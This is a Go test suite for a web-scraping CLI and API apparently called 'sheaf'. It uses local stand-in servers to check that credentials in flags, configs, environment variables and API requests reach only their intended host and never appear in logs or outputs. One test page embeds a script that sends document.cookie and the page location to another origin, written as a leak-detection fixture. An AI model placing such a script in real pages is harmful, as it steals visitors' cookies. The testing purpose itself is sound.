//go:build linux

package main

import (
	"encoding/base64"
	"fmt"
	"io"
	"io/fs"
	"net/http"
	"net/http/httputil"
	"os"
	"path/filepath"
	"regexp"
	"slices"
	"strings"
	"sync"
	"testing"

	"github.com/go-rod/rod/lib/launcher"
)

// Each secret is "hush", its kind and the way that it was given. Only one server may see each kind.
var secretPattern = regexp.MustCompile(`(?i)hush_?[a-z0-9_]*`)

// A stakeout searches all that sheaf shows and sends for secrets.
type stakeout struct {
	*home
	own, other, proxy, hook, devtools, closed string // hosts with their ports

	mu      sync.Mutex
	arrived map[string]bool // the secrets that reached their own server
	issued  []string        // keys and webhook secrets that sheaf made
}

func newStakeout(h *home) *stakeout {
	s := &stakeout{home: h, arrived: map[string]bool{}}
	host := func(handler http.HandlerFunc) string {
		return strings.TrimPrefix(serveOn(h.t, listenApart(h.t), handler), "http://")
	}
	s.mu.Lock() // until the handlers can read the addresses
	defer s.mu.Unlock()
	own, other := s.watch("the item's origin", "hush_site", s.serveSite), s.watch("another origin", "", servePage)
	s.own, s.other = host(own), host(other)
	s.hook = host(s.watch("the webhook", "hush_hook", s.serveHook))
	s.devtools = host(s.watch("the remote browser", "hush_devtools", func(w http.ResponseWriter, r *http.Request) {
		http.Redirect(w, r, "http://"+s.other+"/", http.StatusFound)
	}))
	s.proxy = host(func(w http.ResponseWriter, r *http.Request) {
		s.search("the proxy", withBasic(r.Header.Get("Proxy-Authorization")), "hush_proxy")
		r.Header.Del("Proxy-Authorization")
		switch r.Host {
		case s.own:
			own(w, r)
		case s.other:
			other(w, r)
		default:
			w.WriteHeader(http.StatusProxyAuthRequired)
		}
	})
	closed := listenApart(h.t)
	s.closed = closed.Addr().String()
	closed.Close()
	return s
}

// withBasic adds what each header for basic authentication says.
func withBasic(text string) string {
	for _, match := range regexp.MustCompile(`Basic ([A-Za-z0-9+/=]+)`).FindAllStringSubmatch(text, -1) {
		plain, _ := base64.StdEncoding.DecodeString(match[1]) // what is not base64 has been searched as it is
		text += "\n" + string(plain)
	}
	return text
}

func (s *stakeout) search(where, text, allowed string) {
	s.mu.Lock()
	defer s.mu.Unlock()
	text = withBasic(text)
	for _, at := range secretPattern.FindAllStringIndex(text, -1) {
		if secret := text[at[0]:at[1]]; allowed != "" && strings.HasPrefix(secret, allowed) {
			s.arrived[secret] = true
		} else {
			s.t.Errorf("%s has %s: %q", where, secret, text[max(0, at[0]-120):min(len(text), at[1]+40)])
		}
	}
	if slices.ContainsFunc(s.issued, func(secret string) bool { return strings.Contains(text, secret) }) {
		s.t.Errorf("%s has a key or a webhook's secret: %.500s", where, text)
	}
}

func (s *stakeout) issue(secret string) {
	s.mu.Lock()
	defer s.mu.Unlock()
	equal(s.t, secret+" is a secret", len(secret) > 20, true)
	s.issued = append(s.issued, secret)
}

func (s *stakeout) watch(who, allowed string, handler http.HandlerFunc) http.HandlerFunc {
	return func(w http.ResponseWriter, r *http.Request) {
		head, _ := httputil.DumpRequest(r, false) // it fails only on a body
		s.search(who, string(head), allowed)
		handler(w, r)
	}
}

func (s *stakeout) serveHook(_ http.ResponseWriter, r *http.Request) {
	body, _ := io.ReadAll(r.Body) // a part is searched too
	s.search("an event", string(body), "")
}

func (s *stakeout) serveSite(w http.ResponseWriter, r *http.Request) {
	switch r.URL.Path {
	case "/away", "/robots.txt", "/away.xml":
		http.Redirect(w, r, "http://"+s.other+r.URL.Path, http.StatusFound)
	case "/loop":
		http.Redirect(w, r, "loop", http.StatusFound)
	case "/ftp":
		http.Redirect(w, r, "ftp://"+s.other, http.StatusFound)
	case "/denied":
		w.WriteHeader(http.StatusForbidden)
	case "/broken":
		w.WriteHeader(http.StatusBadGateway)
	case "/reset":
		resetConnection(w)
	case "/held":
		<-r.Context().Done()
	case "/sitemap.xml":
		fmt.Fprintf(w, "<urlset><url><loc>http://%s/page</loc></url><url><loc>http://%s/page</loc></url></urlset>", s.own, s.other)
	case "/index.xml":
		fmt.Fprintf(w, "<sitemapindex><sitemap><loc>http://%s/sitemap.xml</loc></sitemap><sitemap><loc>http://%s/no.xml</loc></sitemap></sitemapindex>", s.own, s.other)
	default:
		fmt.Fprintf(w, `<!doctype html><p>The ferry leaves at <a href="next">nine</a>.<iframe src="//%[1]s/frame"></iframe><script src="//%[1]s/script"></script>
			<script>for (const url of ["/away", "/broken", "//%[1]s/?" + location + document.cookie + document.baseURI]) fetch(url, {mode: "no-cors"})</script>`, s.other)
	}
}

// fill puts the hosts in the place of their names.
func (s *stakeout) fill(text string) string {
	return strings.NewReplacer("OWN", s.own, "OTHER", s.other, "VIA", s.proxy, "HOOKS", s.hook, "DEVTOOLS", s.devtools, "CLOSED", s.closed).Replace(text)
}

// try runs a command line, whose words are split at spaces and in which ~ stands for one. Variables may come first.
func (s *stakeout) try(code int, line string) *process {
	s.t.Helper()
	words, env := strings.Fields(s.fill(line)), slices.Clone(s.env)
	for i := range words {
		words[i] = strings.ReplaceAll(words[i], "~", " ")
	}
	for ; strings.Contains(words[0], "="); words = words[1:] {
		env = append(env, words[0])
	}
	p := s.command(words...)
	if p.cmd.Env = env; p.start().wait() != code {
		s.t.Errorf("%s: exited with %d, want %d: %s", line, p.wait(), code, p.stderr.String())
	}
	s.search("the output of "+line, p.stdout.String()+p.stderr.String(), "")
	return p
}

// finish searches the files that sheaf wrote under "out", and checks that each of the wanted secrets was in use.
func (s *stakeout) finish(wanted string) {
	s.t.Helper()
	must(s.t, os.MkdirAll(s.path("out"), 0o700))
	must(s.t, filepath.WalkDir(s.path("out"), func(path string, entry fs.DirEntry, err error) error {
		if err == nil && !entry.IsDir() {
			content, _ := os.ReadFile(path) // the name is searched all the same
			s.search(path, path+"\n"+string(content), "")
		}
		return err
	}))
	s.mu.Lock()
	defer s.mu.Unlock()
	for secret := range strings.FieldsSeq(wanted) {
		if !s.arrived[secret] {
			s.t.Errorf("%s was never sent to its own server", secret)
		}
	}
}

// secretURLs has each outcome that an item can have.
func (s *stakeout) secretURLs(way string) (urls []string) {
	for rest := range strings.FieldsSeq("OWN/page OWN/away OWN/loop OWN/ftp OWN/denied OWN/broken OWN/reset") {
		urls = append(urls, s.fill("http://hush_site_user:hush_site_"+way+"@"+rest))
	}
	return urls
}

const (
	secretHook = "http://me:hush_hook_password@HOOKS/hush_hook/hush_hook_with_a_long_token?t=hush_hook_query#hush_hook_fragment"
	onceEach   = " --max-attempts 1 --render never"
)

func TestSecretsOnTheCommandLineStaySecret(t *testing.T) {
	s := newStakeout(newHome(t))
	s.write("urls.txt", append(s.secretURLs("list"), s.fill("http://OTHER/page"), s.fill("https://me:hush_site_tls@OWN/"))...)
	s.write("headers.txt", "Cookie: a=hush_site_file")
	s.write("proxies.txt", s.fill("me:hush_proxy_file@VIA"), s.fill("socks5://me:hush_proxy_socks@CLOSED"))
	s.write("config.toml", s.fill(`header_hosts = ["OWN"]`), s.fill(`proxy = "http://me:hush_proxy_config@VIA"`), s.fill(`webhook = "http://HOOKS/?hush_hook_config"`),
		s.fill(`browser_url = "ws://DEVTOOLS/hush_devtools_config"`), "[headers]", `X-Token = "hush_site_config"`)
	s.write("items.jsonl", s.fill(`{"url": "http://OWN/away", "headers": {"X-Plain": "hush_site_item"}, "proxy": "http://me:hush_proxy_item@VIA"}`),
		s.fill(`{"url": "http://OWN/page", "proxy": "http://me:hush_proxy_dead@CLOSED"}`), s.fill(`{"url": "http://CLOSED/", "proxy": "http://me:hush_proxy_item@VIA"}`))
	s.write("page.html", `<a href="next">Next</a>`)
	s.env = append(s.env, "SHEAF_WEBHOOK_SECRET=hush_signing_secret_of_the_user")
	s.issue(s.newKey())
	const flags = "urls.txt -H X-Api-Key:hush_site_flag -H @headers.txt --header-host OWN --proxy http://hush_proxy_user:hush_proxy_flag@VIA --webhook " + secretHook + onceEach

	s.try(0, "quote "+flags)
	s.try(3, "run "+flags+" -f markdown,links,metadata --robots --webhook-events batch.started,batch.item.completed,batch.completed --progress json")
	for _, command := range []string{"list", "list --json", "status last", "status last --json", "results last", "results last -o out/a.csv",
		"results last --output-dir out/pages", "webhooks list", "keys list", "gc", "__complete status ~"} {
		s.try(0, command)
	}
	s.try(3, "retry last -H X-Api-Key:hush_site_retry")
	s.try(3, "wait last")
	s.try(0, "submit "+flags+" --open")
	s.try(0, "append last urls.txt")
	s.try(0, "pause last")
	s.try(0, "close last")
	s.try(3, "resume last -o out/b.jsonl")
	s.try(0, "delete last")
	s.try(3, "SHEAF_HEADERS=X-Token:hush_site_variable SHEAF_HEADER_HOSTS=OWN SHEAF_PROXY=me:hush_proxy_variable@VIA SHEAF_WEBHOOK=http://HOOKS/?hush_hook_variable run urls.txt"+onceEach)
	s.try(3, "run urls.txt --config config.toml"+onceEach)
	s.try(3, "run urls.txt --proxy @proxies.txt"+onceEach)
	s.try(3, "run items.jsonl"+onceEach)
	s.try(0, "run --sitemap http://me:hush_site_map@OWN/sitemap.xml -H X-Token:hush_site_flag --header-host OWN")
	s.try(2, "run --sitemap http://me:hush_site_map@OWN/index.xml -H X-Token:hush_site_flag")
	s.try(2, "run --sitemap http://me:hush_site_map@OWN/away.xml")
	s.try(0, "convert page.html -f links,markdown,metadata --url http://me:hush_site_convert@OWN/")
	s.try(1, "doctor --config config.toml")
	s.try(1, "HTTP_PROXY=http://me:hush_proxy_dead@CLOSED doctor --browser-url http://me:hush_devtools_password@DEVTOOLS/hush_devtools_path?t=hush_devtools_query")
	s.try(3, "SHEAF_BROWSER_URL=ws://CLOSED/?t=hush_devtools_variable run http://OWN/ --render always")

	view := s.onTerminal(s.fill(`exec "$0" run http://me:hush_site_view@OWN/held http://me:hush_site_view@OWN/denied -o out/c.jsonl --webhook 'http://HOOKS/?hush_hook_view'`))
	view.shows("/held").shows("HTTP 403").press("f").shows("/denied")
	s.search("the live view", view.screen.String(), "")

	s.finish("hush_site_user hush_site_list hush_site_flag hush_site_file hush_site_retry hush_site_variable hush_site_config hush_site_item hush_site_map " +
		"hush_proxy_flag hush_proxy_variable hush_proxy_config hush_proxy_file hush_proxy_item hush_hook_password hush_hook_query hush_hook_variable " +
		"hush_hook_config hush_devtools_config hush_devtools_query hush_site_view")
}

func TestMalformedSecretsAreNotQuoted(t *testing.T) {
	s := newStakeout(newHome(t))
	for _, line := range []string{
		"-H hush", "-H Bearer~hush", "-H Bearer~hush:x", "-H Proxy-Authorization:hush", "-H X-Key:hush\x01", "-H Cookie:hush http://OTHER/", `-H {"X-Key":hush}`,
		"--hedaer=X-Key:hush", "-zX-Key:hush", "--header-host me:hush@",
		"--proxy me:hush/x@VIA", "--proxy ftp://me:hush@VIA", "--proxy VIA:me:hush", "--proxy http://me:%hush@VIA",
		"--webhook ftp://HOOKS/?hush", "--webhook http://me:hush@/", "--webhook-events none --webhook http://HOOKS/?hush",
		"http://me:hush@", "ftp://me:hush@OWN/", "http://me:hush/x@OWN:x/", "me:hush@OWN:99999", "--sitemap http://me:hush@:x/",
		`--actions [{"type":"fill","value":"hush"}]`, `--actions [{"type":"fill","selector":"a","value":hush}]`,
	} {
		s.try(2, "run http://OWN/ "+line)
	}
	for _, variable := range []string{"SHEAF_HEADERS=hush", "SHEAF_PROXY=me:hush/x@VIA", "SHEAF_HEADRES=X-Key:hush", "SHEAF_WEBHOOK=ftp://HOOKS/?hush"} {
		s.try(2, variable+" run http://OWN/")
	}
	for _, proxy := range []string{"http://me:%hush@VIA", "http://hush:1/x@VIA"} {
		s.try(1, "HTTP_PROXY="+proxy+" run http://OWN/").says("HTTP_PROXY") // and does not go direct
		s.try(1, "HTTP_PROXY="+proxy+" doctor --browser-url hush")
	}
	for name, content := range map[string]string{
		"a.toml": `proxy = "me:hush`, "b.toml": "[headers]\nCookie = hush", "c.toml": `headers = "hush"`, "d.toml": `proxy = ["me:hush/x@VIA"]`,
		"e.toml": `browser_url = ["hush"]`, "f.toml": `[webhook]` + "\n" + `secret = "hush"`,
		"a.txt": "http://OWN/\nhttp://me:hush@OWN:x/", "b.txt": "http://me:hush@\nhttp://OWN/\nx y", "c.txt": "http://OWN/\nlamp http://me:hush@OWN/",
		"a.csv": "url,id\nhttp://me:hush@OWN:x/,1", "b.csv": "http://me:hush@OWN/,http://me:hush@OWN/\nhttp://OWN/,http://OWN/", "c.csv": "url\n\"http://me:hush@OWN/",
		"a.jsonl": `{"url": "http://me:hush@OWN/"`, "b.jsonl": `{"url": "http://OWN/", "headers": {"Cookie": ["hush"]}}`,
		"c.jsonl": `{"url": "http://OWN/", "proxy": "me:hush/x@VIA"}`, "d.jsonl": `{"url": "http://OWN/", "cookie": "hush"}`, "e.jsonl": `{"url": ["http://me:hush@OWN/"]}`,
		"a.json": `{"urls": ["http://OWN/"], "headers": {"Cookie": "hush\n"}, "webhook": {"url": "ftp://HOOKS/?hush"}}`,
	} {
		if s.write(name, s.fill(content)); strings.HasSuffix(name, ".toml") {
			s.try(2, "run http://OWN/ --config "+name)
		} else {
			s.try(2, "run "+name)
		}
	}
	s.try(3, "run a.txt c.txt a.jsonl b.jsonl c.jsonl d.jsonl e.jsonl --skip-invalid --render never")
	s.finish("")
}

func TestSecretsThroughTheAPIStaySecret(t *testing.T) {
	s := newStakeout(newHome(t))
	api := s.serve("--allow-private", "--verbose")
	s.issue(api.key)
	// Only the answer that makes a webhook's secret may show it, and repeat its URL.
	call := func(status int, route, body, secretAt string) reply {
		t.Helper()
		r := api.call(status, route, "%s", s.fill(body))
		shown := fmt.Sprint(r.header, r.body)
		if secretAt != "" {
			shown = strings.ReplaceAll(shown, s.fill(secretHook), "")
			defer s.issue(r.get(secretAt))
		}
		s.search(route+" "+body, shown, "")
		return r
	}
	urls := func(way string) string { return `"urls": ` + jsonList(s.secretURLs(way)[:5]) }
	const hook = `"` + secretHook + `"`
	endpoint := call(201, "POST /v1/webhooks", `{"url": `+hook+`}`, "secret").get("id")
	call(200, "POST /v1/webhooks/"+endpoint+"/test", "", "")
	ids := []string{
		call(202, "POST /v1/batch", `{`+urls("api")+`, "headers": {"X-Token": "hush_site_header"}, "proxy": "me:hush_proxy_api@VIA",
			"webhook": {"url": `+hook+`, "events": ["batch.item.completed", "batch.completed"]}}`, "webhook_secret").get("id"),
		call(202, "POST /v1/batch", `{"items": [{"url": "http://OWN/away", "custom_headers": {"Cookie": "hush_site_item"}}], "webhook_endpoint_id": "`+endpoint+`"}`, "").get("id"),
		call(202, "POST /v1/batches", `{`+urls("scrapa")+`, "webhook": {"url": `+hook+`}}`, "data.webhook.secret").get("data.id"),
		call(202, "POST /api/v1/extract/batch", `{"urls": ["http://me:hush_site_scavio@OWN/away", "http://me:hush@OWN:x/"], "webhook_url": `+hook+`}`, "data.webhook_secret").get("data.id"),
		call(200, "POST /v2/batch/scrape", `{`+urls("firecrawl")+`, "headers": {"Cookie": "hush_site_cookie"},
			"webhook": {"url": `+hook+`, "headers": {"X-Token": "hush_hook_header"}}}`, "").get("id"),
	}
	for _, id := range ids {
		s.start("wait", id).wait()
		for _, route := range []string{"/v1/batch/ID", "/v1/batch/ID/results", "/v1/batch/ID/events", "/v1/webhooks/deliveries?job=ID", "/v1/batches/ID?items=true",
			"/api/v1/extract/batch/ID", "/v2/batch/scrape/ID", "/v2/batch/scrape/ID/errors"} {
			call(200, "GET "+strings.Replace(route, "ID", id, 1), "", "")
		}
	}
	for _, route := range []string{"/v1/batch", "/v1/batches", "/v1/webhooks", "/v1/webhooks/" + endpoint + "/deliveries", "/metrics"} {
		call(200, "GET "+route, "", "")
	}
	call(200, "POST /v1/scrape", `{"url": "http://me:hush_site_scrape@OWN/away"}`, "")
	call(200, "POST /v2/scrape", `{"url": "http://me:hush_site_scrape@OWN/away"}`, "")
	call(500, "POST /v2/scrape", `{"url": "http://me:hush_site_scrape@OWN/denied"}`, "")
	for _, route := range []string{"/v1/batch", "/v1/batch/quote", "/v1/batches", "/api/v1/extract/batch", "/v2/batch/scrape"} {
		for _, rest := range []string{`"headers": {"Cookie": ["hush"]}`, `"headers": {"Cookie": hush}`, `"headers": "hush"`, `"proxies": "hush"`,
			`"webhook": {"url": "ftp://HOOKS/?hush"}`, `"webhook_url": "ftp://HOOKS/?hush"`, `"urls": ["http://me:hush@OWN:x/"], "ignoreInvalidURLs": false`} {
			call(400, "POST "+route, `{"urls": ["http://OWN/"], `+rest+`}`, "")
		}
	}
	s.search("a wrong key's answer", api.as("hush_key").call(401, "GET /v1/batch?key=hush_key").body, "")
	eventually(t, "each dialect's events have come", func() bool {
		return !strings.Contains(s.run(0, "list", "--json").stdout.String(), `"pending"`)
	})
	s.try(0, "webhooks list")
	s.search("the log", api.stderr.String(), "")
	s.finish("hush_site_api hush_site_header hush_site_item hush_site_scrapa hush_site_scavio hush_site_firecrawl hush_site_cookie hush_site_scrape " +
		"hush_proxy_api hush_hook_query hush_hook_header")
}

func TestSecretsStayOutOfTheBrowser(t *testing.T) {
	s := newStakeout(newBrowserHome(t))
	program, _ := launcher.LookPath()
	s.write("out/browser", "#!/bin/sh", fmt.Sprintf(`{ echo "$@"; env; } > %s; exec %s "$@"`, s.path("out/started"), program))
	must(t, os.Chmod(s.path("out/browser"), 0o700))
	s.write("actions.json", `[{"type": "fill", "selector": "#none", "value": "hush_filled", "optional": true}, {"type": "evaluate", "script": "'hush_script'"}]`)
	p := s.try(0, "SHEAF_HEADERS=Cookie:a=hush_site_cookie SHEAF_WEBHOOK_SECRET=hush_signing_secret_of_the_user HTTPS_PROXY=http://me:hush_proxy_unused@VIA "+
		"run http://me:hush_site_password@OWN/page http://me:hush_site_password@OWN/away -H X-Token:hush_site_flag --proxy me:hush_proxy_flag@VIA "+
		"--browser out/browser --actions @actions.json -f html,links,metadata")
	equal(t, "the browser was used", strings.Contains(p.stdout.String(), `"engine":"browser"`) && exists(s.path("out/started")), true)
	s.try(0, "status last --json")
	s.finish("hush_site_password hush_site_flag hush_proxy_flag")
}
